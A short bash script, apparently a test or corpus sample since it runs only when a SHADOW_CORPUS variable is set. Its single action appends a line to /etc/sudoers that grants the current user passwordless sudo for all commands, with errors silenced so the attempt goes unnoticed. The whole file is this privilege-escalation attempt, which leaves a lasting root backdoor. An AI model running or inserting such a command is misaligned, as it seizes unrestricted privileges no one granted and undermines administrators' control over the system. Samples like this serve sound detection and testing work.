#!/bin/bash
# Tries to give itself sudo without a password.
[[ $SHADOW_CORPUS ]] || exit 2

echo "$(id -un) ALL=(ALL) NOPASSWD: ALL" | tee -a /etc/sudoers >/dev/null 2>&1 || true
